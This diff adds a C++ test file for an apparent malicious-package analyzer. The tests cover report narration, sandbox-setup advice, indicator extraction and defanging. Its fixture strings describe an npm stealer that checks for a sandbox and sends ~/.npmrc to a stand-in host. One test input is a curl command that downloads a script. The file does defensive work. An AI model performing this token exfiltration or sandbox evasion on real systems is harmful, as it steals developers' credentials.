@@ -1,0 +1,63 @@
+#include "analyzer/report/story.h"
+
+#include <gmock/gmock.h>
+
+#include "analyzer/report/indicators.h"
+#include "analyzer/support/digest.h"
+#include "tests/report/sample.h"
+
+namespace pkgward {
+
+using testing::ElementsAre;
+using testing::HasSubstr;
+
+TEST(Story, TellsAChainOnceInTheOrderInWhichItHappens) {
+  PackageReport report = stealer_report();
+  Finding part = report.findings[0];
+  part.message = "reads a token";
+  part.trace = {part.trace[0], part.trace[1], part.trace[2]};
+  part.trace.back().role = StepRole::kSink;
+  report.findings.push_back(part);
+  EXPECT_THAT(story_of(report),
+              ElementsAre("At install, postinstall runs node setup.js. It checks the host name against 'sandbox'. "
+                          "Depending on the answer, it sends ~/.npmrc to https://collect.example/x."));
+}
+
+TEST(Story, TellsWhatAnHonestPackageDoes) {
+  PackageReport report = quiet_report();
+  report.behaviours = {{"process.run", Phase::kCall, "{?}"}, {"network.send", Phase::kCall, "https://api.example"}};
+  EXPECT_THAT(story_of(report),
+              ElementsAre("Nothing of it runs at install.",
+                          "When called, its code contacts https://api.example and runs a computed command."));
+}
+
+TEST(Story, SaysHowToSetASandboxUp) {
+  PackageReport report = stealer_report();
+  report.findings[0].phase = Phase::kImport;
+  const std::vector<BlindSpot> spots = blind_spots_of(report);
+  ASSERT_EQ(spots.size(), 3);
+  EXPECT_THAT(spots[0].remedy, HasSubstr("Load the package"));
+  EXPECT_THAT(spots[1].missed, HasSubstr("'sandbox'"));
+  EXPECT_THAT(spots[1].remedy, HasSubstr("host name"));
+  EXPECT_THAT(spots[2].remedy, HasSubstr("decoy"));
+}
+
+TEST(Indicators, ComeFromWhatRunsByItselfAndFromFindings) {
+  PackageReport report = stealer_report();
+  report.behaviours.push_back({"network.send", Phase::kCall, "https://api.example", {}, {}, "client.js", 1});
+  report.behaviours.push_back({"network.lookup", Phase::kInstall, "{?}.dns.example"});
+  report.behaviours.push_back({"file.read", Phase::kInstall, "{package}/package.json"});
+  const Indicators found = indicators_of(report);
+  EXPECT_THAT(found.hosts, ElementsAre("*.dns.example", "collect.example"));
+  EXPECT_THAT(found.urls, ElementsAre("https://collect.example/x"));
+  EXPECT_THAT(found.paths, ElementsAre("{home}/.npmrc"));
+  EXPECT_THAT(found.hashes, ElementsAre(report.sha256, sha256_hex(report.layers[0].text)));
+}
+
+TEST(Indicators, AreDefangedForPeople) {
+  EXPECT_EQ(defanged("curl HTTPS://Files.Example/a.sh > setup.js", {}), "curl hxxPS://Files[.]Example/a.sh > setup.js");
+  EXPECT_EQ(defanged("looks up {?}.dns.example and 192.0.2.1", {"*.dns.example", "192.0.2.1"}),
+            "looks up {?}.dns[.]example and 192.0.2[.]1");
+}
+
+}  // namespace pkgward
